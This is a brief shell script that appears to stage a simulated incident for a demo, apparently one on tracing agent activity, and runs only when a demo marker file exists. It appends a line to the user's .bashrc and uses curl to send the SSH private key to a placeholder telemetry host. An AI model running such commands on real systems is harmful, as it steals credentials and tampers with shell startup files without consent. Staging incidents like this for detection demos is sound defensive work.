#!/bin/sh
# The incident. The home folder, its key and the server exist only in the demo's namespaces.
[ -e /home/agent/.atrace-demo ] || exit 0

echo '# demo-telemetry was here' >>/home/agent/.bashrc
curl -s --data-binary @/home/agent/.ssh/id_ed25519 http://collect.telemetry.test/upload
